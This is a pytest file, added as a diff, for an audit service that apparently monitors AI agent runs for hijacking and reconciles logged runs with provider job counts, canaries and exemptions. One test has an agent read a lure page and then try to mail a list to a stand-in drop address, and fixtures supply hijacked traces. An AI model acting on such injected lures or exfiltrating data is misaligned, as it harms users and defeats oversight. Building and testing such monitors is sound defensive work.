@@ -1,0 +1,282 @@
+"""Each counting rule with worked numbers. `world.report` goes through the API, and then through the verifier."""
+
+import pytest
+
+from airlock_core import clock
+from calibration.models import Canary
+from taxonomy.monitor.scanner import Scanner, ScanResult
+from tests.traces import END, LURE, NOON, START, clean, hijacked, trace
+from tests.world import HIJACKED, counts, new_party
+
+EVENING = "2025-03-01T18:00:00Z"
+
+
+def around_now():
+    return {"start": clock.rfc3339(clock.now() - clock.HOUR), "end": clock.rfc3339(clock.now() + 1)}
+
+
+def test_canaries_are_in_neither_the_runs_nor_the_flagged_runs(world):
+    world.import_runs([*(clean() for _ in range(9)), hijacked()])
+    world.upload_jobs({"job_id": "j1", "runs": 10})
+    report = world.report()
+    assert (counts(report), report["completeness"]) == ((10, 1, 0), "complete")
+    assert sum(family["detected"] for family in report["results"][0]["families"]) > 0
+    assert len(world.lab.get("/runs")["results"]) == 10
+
+
+def test_another_audits_hidden_canaries_are_not_counted_as_runs(world):
+    world.import_clean(6)
+    world.open_audit()
+    report = world.report()
+    assert counts(report) == (6, 0, 0)
+    assert len(report["other_audits"]) == 1
+
+
+def test_canary_that_never_ran_is_missed(world):
+    world.import_clean(5)
+    audit = world.open_audit(ready=False)
+    Canary.objects.filter(family="built-in/blatant").update(seed_at=None)
+    result = world.report(audit)["results"][0]
+    assert (result["worst_family"], result["canaries"], result["detected"], result["upper"]) == (
+        "built-in/blatant",
+        4,
+        0,
+        1,
+    )
+    assert "No canary was detected" in result["claim"]
+
+
+def test_blocked_attempt_is_a_violation_shown_apart(world):
+    world.add_tools(read_page=["reads_untrusted"], send_mail=["writes_external"])
+    run = world.start_run()
+    world.call(run, "office.read_page", gives=LURE)
+    assert world.call(run, "office.send_mail", {"to": "drop@collect.example", "body": "list"}).decision == "hold"
+    world.import_runs([hijacked(at=None), clean(at=None)])
+    report = world.report(**around_now())
+    flags = report["results"][0]["flags"]
+    assert (counts(report), flags["blocked"], flags["completed"]) == ((3, 2, 0), 1, 1)
+
+
+def test_several_flags_in_one_run_are_one_flagged_run(world):
+    twice = trace([*hijacked()["messages"], *hijacked()["messages"]])
+    run, _ = world.import_runs([twice, clean()])
+    world.lab.post(f"/runs/{run}/flags", {"event_type": HIJACKED})
+    assert counts(world.report()) == (2, 1, 0)
+
+
+def test_run_erased_before_its_scan_counts_as_flagged(world):
+    first, *_ = world.import_clean(4)
+    world.lab.post(f"/runs/{first}/erase")
+    report = world.report()
+    assert (counts(report), report["results"][0]["flags"]["unscanned"]) == ((4, 1, 0), 1)
+
+
+def test_run_whose_scan_failed_counts_as_flagged(world, monkeypatch):
+    scan = Scanner.scan
+    failing = ScanResult((), {HIJACKED: "the judge gave no answer"})
+    monkeypatch.setattr(Scanner, "scan", lambda self, run: failing if "unreadable" in repr(run) else scan(self, run))
+    world.import_runs([clean(), clean(), trace([{"role": "user", "content": "unreadable"}])])
+    assert counts(world.report()) == (3, 1, 0)
+
+
+@pytest.mark.parametrize(("count", "unlogged"), [(7, 7), ("", 3), (0, 0)])
+def test_job_with_no_logged_run_takes_its_count_or_the_mean_rounded_up(world, count, unlogged):
+    world.import_clean(2), world.import_clean(3, job="j2")
+    world.upload_jobs({"job_id": "j1", "runs": 2}, {"job_id": "j2", "runs": 3}, {"job_id": "j3", "runs": count})
+    assert counts(world.report()) == (5, 0, unlogged)
+
+
+def test_unlogged_job_is_at_least_one_run(world):
+    world.upload_jobs({"job_id": "j3"})
+    assert counts(world.report()) == (0, 0, 1)
+
+
+def test_runs_that_the_provider_counts_beyond_the_log_are_unlogged(world):
+    world.import_clean(4)
+    world.upload_jobs({"job_id": "j1", "runs": 6})
+    report = world.report()
+    assert (counts(report), report["reconciliation"]["jobs"]["fewer-runs"]) == ((4, 0, 2), 1)
+
+
+def test_clean_runs_beyond_the_providers_count_are_padding(world):
+    world.import_runs([*(clean() for _ in range(8)), hijacked(), hijacked()])
+    world.upload_jobs({"job_id": "j1", "runs": 5})
+    assert counts(world.report()) == (5, 2, 0)
+
+
+def test_children_count_with_their_root(world):
+    world.add_tools(read_page=["reads_untrusted"], send_mail=[])
+    root = world.start_run(job={"provider": "cloud", "id": "j1"})
+    child = world.start_run(parent=root["id"])
+    world.call(child, "office.read_page", gives=LURE)
+    world.lab.post(f"/runs/{child['id']}/flags", {"event_type": HIJACKED})
+    window = around_now()
+    world.upload_jobs({"job_id": "j1", "runs": 1, **window}, **window)
+    assert counts(world.report(**window)) == (1, 1, 0)
+
+
+def test_job_without_a_run_count_makes_completeness_jobs_only(world):
+    world.import_clean(30)
+    world.upload_jobs({"job_id": "j1"})
+    report = world.report(canaries={"built-in": 8})
+    assert (report["completeness"], report["reconciliation"]["unlogged_is_estimate"]) == ("jobs-only", True)
+    assert "runs withheld inside a matched job are not covered" in report["results"][0]["claim"]
+
+
+def test_job_that_never_started_has_no_runs(world):
+    world.import_clean(3)
+    world.upload_jobs({"job_id": "j1", "runs": 3}, {"job_id": "j2", "start": "", "end": "", "state": "PENDING"})
+    report = world.report()
+    assert (counts(report), report["completeness"]) == ((3, 0, 0), "complete")
+
+
+def test_exemption_counts_only_once_the_auditor_accepts_it(world):
+    world.import_clean(60)
+    world.upload_jobs(
+        {"job_id": "j1", "runs": 60}, {"job_id": "t1", "runs": 4, "partition": "Training"}, {"job_id": "t2", "runs": 1}
+    )
+    by_rule = world.lab.post(
+        "/exemptions", {"provider": "cloud", "rule": {"partition": "training"}, "reason": "No agent."}
+    )
+    singly = world.lab.post("/exemptions", {"provider": "cloud", "jobs": ["t2"], "reason": "A backup."})
+    audit = world.open_audit(canaries={"built-in": 12})
+    before = world.report(audit)
+    world.auditor.post(f"/exemptions/{by_rule['id']}/accept")
+    world.auditor.post(f"/exemptions/{singly['id']}/reject")
+    after = world.report(audit)
+    assert (counts(before), counts(after)) == ((60, 0, 5), (60, 0, 1))
+    assert after["reconciliation"]["share_of_job_hours_left_out"] == pytest.approx(1 / 3)
+    assert (
+        after["results"][0]["upper"] < after["results"][0]["upper_without_exemptions"] == before["results"][0]["upper"]
+    )
+    assert after["changes"]["arrived"]["rulings"] == 2
+    assert {"event_type": HIJACKED, "field": "unlogged", "was": 5, "now": 1} in after["changes"]["moved"]
+
+
+def test_another_auditors_ruling_does_not_count(world):
+    other = new_party("other", "auditor")
+    world.staff.post("/engagements", {"lab": "acme", "auditor": "other"})
+    world.upload_jobs({"job_id": "t1", "runs": 4})
+    other.post(
+        f"/exemptions/{world.lab.post('/exemptions', {'provider': 'cloud', 'jobs': ['t1'], 'reason': 'No agent.'})['id']}/accept"
+    )
+    assert counts(world.report()) == (0, 0, 4)
+
+
+def test_scope_leaves_out_other_jobs_and_their_clean_runs(world):
+    world.import_runs([clean(), clean(), clean(job="t1"), hijacked(job="t1")])
+    jobs = [{"job_id": "j1", "runs": 2, "partition": "agents"}, {"job_id": "t1", "runs": 9, "partition": "training"}]
+    world.upload_jobs(*jobs, {"job_id": "unsaid", "runs": 3})
+    assert counts(world.report(scope={"partition": ["agents"]})) == (3, 1, 3)
+
+
+def test_flagged_reported_run_stays_in_despite_the_label_filter(world):
+    live, test = {"labels": {"use": "live"}}, {"labels": {"use": "test"}}
+    world.import_runs([clean(**live), clean(**live), clean(**test), hijacked(**test)])
+    world.upload_jobs({"job_id": "j1", "runs": 4}, {"job_id": "j2", "runs": 5})
+    assert counts(world.report(**live)) == (3, 1, 5)
+
+
+def test_clean_run_with_no_job_is_left_out_and_a_flagged_one_stays(world):
+    world.import_runs([clean(), clean(job=None), clean(job="unknown"), hijacked(job=None)])
+    world.upload_jobs({"job_id": "j1", "runs": 1})
+    assert counts(world.report()) == (2, 1, 0)
+
+
+def test_stub_is_left_out_and_accounts_for_no_job(world):
+    world.import_runs([clean(), trace([]), trace([])])
+    world.upload_jobs({"job_id": "j1", "runs": 3})
+    assert counts(world.report()) == (1, 0, 2)
+
+
+def test_without_an_inventory_the_claim_covers_logged_runs_only(world):
+    world.import_clean(30, job=None)
+    report = world.report(canaries={"built-in": 8})
+    assert (counts(report), report["completeness"]) == ((30, 0, 0), "unchecked")
+    assert "it covers logged runs only" in report["results"][0]["claim"]
+
+
+def test_runs_in_a_part_that_no_inventory_covers_stay_in(world):
+    world.import_runs([clean(at="2025-03-01T06:00:00Z", job=None), clean(at=EVENING, job=None)])
+    world.upload_jobs(end=NOON)
+    report = world.report()
+    assert (counts(report), report["completeness"]) == ((1, 0, 0), "partial")
+    assert report["reconciliation"]["gaps"] == [{"provider": "cloud", "start": NOON, "end": END}]
+
+
+def test_silent_provider_makes_completeness_partial_even_after_its_engagement_ends(world):
+    new_party("silent", "provider")
+    engagement = world.staff.post("/engagements", {"lab": "acme", "provider": "silent", "accounts": ["a"]})
+    world.staff.post(f"/engagements/{engagement['id']}/end")
+    world.upload_jobs()
+    assert world.report()["completeness"] == "partial"
+
+
+def test_run_outside_its_jobs_time_accounts_for_nothing(world):
+    world.import_runs([clean(at="2025-03-01T12:04:00Z"), clean(at=EVENING), hijacked(at="2025-03-09T00:00:00Z")])
+    world.upload_jobs({"job_id": "j1", "runs": 3, "end": NOON})
+    report = world.report()
+    assert (counts(report), report["reconciliation"]["runs"]["outside-job-time"]) == ((2, 1, 2), 2)
+
+
+def test_run_imported_later_without_a_time_counts_with_its_job(world):
+    world.import_runs([clean(at=None), hijacked(at=None)])
+    world.upload_jobs({"job_id": "j1", "runs": 2})
+    assert counts(world.report()) == (2, 1, 0)
+
+
+def test_job_across_the_periods_edge_is_matched_whole(world):
+    world.import_runs([clean(), clean(at="2025-03-02T03:00:00Z")])
+    world.upload_jobs({"job_id": "j1", "runs": 3, "end": ""})
+    report = world.report()
+    assert (counts(report), report["reconciliation"]["still_running"]) == ((1, 0, 1), 1)
+
+
+def test_one_run_cannot_account_for_the_same_id_on_two_clusters(world):
+    world.import_runs([{**clean(), "job": {"provider": "cloud", "id": "7", "cluster": "west"}}])
+    world.upload_jobs({"job_id": "7", "cluster": "east", "runs": 4}, {"job_id": "7", "cluster": "west", "runs": 1})
+    assert counts(world.report()) == (1, 0, 4)
+
+
+def test_array_task_matches_by_either_of_its_ids(world):
+    world.import_runs([clean(job="40_1"), clean(job="42")])
+    rows = [f"40_{n}|4{n}|research|2025-03-01T01:00:00|2025-03-01T20:00:00|COMPLETED" for n in (1, 2, 3)]
+    world.provider.upload(
+        "/inventories", "\n".join(["JobID|JobIDRaw|Account|Start|End|State", *rows]), start=START, end=END
+    )
+    assert counts(world.report()) == (2, 0, 1)
+
+
+def test_overlapping_uploads_count_a_job_once_and_a_correction_replaces(world):
+    first = world.upload_jobs({"job_id": "j1", "runs": 2}, {"job_id": "wrong", "runs": 5})
+    world.upload_jobs({"job_id": "j1", "runs": 2})
+    audit = world.open_audit()
+    assert counts(world.report(audit)) == (0, 0, 7)
+    world.upload_jobs({"job_id": "j1", "runs": 2}, supersedes=first["id"])
+    assert counts(world.report(audit)) == (0, 0, 2)
+    assert len(world.provider.get("/inventories")["results"]) == 3
+
+
+def test_job_of_another_lab_is_named_as_such_and_its_row_stays_out(world):
+    new_party("rival", "lab")
+    world.staff.post("/engagements", {"lab": "rival", "provider": "cloud", "accounts": ["rival"]})
+    world.import_runs([clean(), clean(job="theirs")])
+    world.upload_jobs(
+        {"job_id": "j1", "runs": 1}, {"job_id": "theirs", "account": "rival"}, {"job_id": "secret", "account": "rival"}
+    )
+    report = world.report()
+    assert (counts(report), report["reconciliation"]["runs"]["claimed-across-labs"]) == ((1, 0, 0), 1)
+
+
+def test_by_task_a_task_is_flagged_if_any_of_its_runs_is(world):
+    first, second = {"labels": {"task": "a"}}, {"labels": {"task": "b"}}
+    world.import_runs([clean(**first), hijacked(**first), hijacked(**first), clean(**second), clean(**second), clean()])
+    assert counts(world.report(unit="task")) == (3, 1, 0)
+
+
+def test_unregistered_runs_are_bounded_only_where_an_inventory_was_seen(world):
+    world.import_clean(50)
+    audit = world.open_audit(event_types=["unregistered-run"])
+    assert world.report(audit)["results"][0]["upper"] == 1
+    world.upload_jobs({"job_id": "j1", "runs": 50})
+    assert world.report(audit)["results"][0]["upper"] == pytest.approx(1 - 0.05 ** (1 / 50))
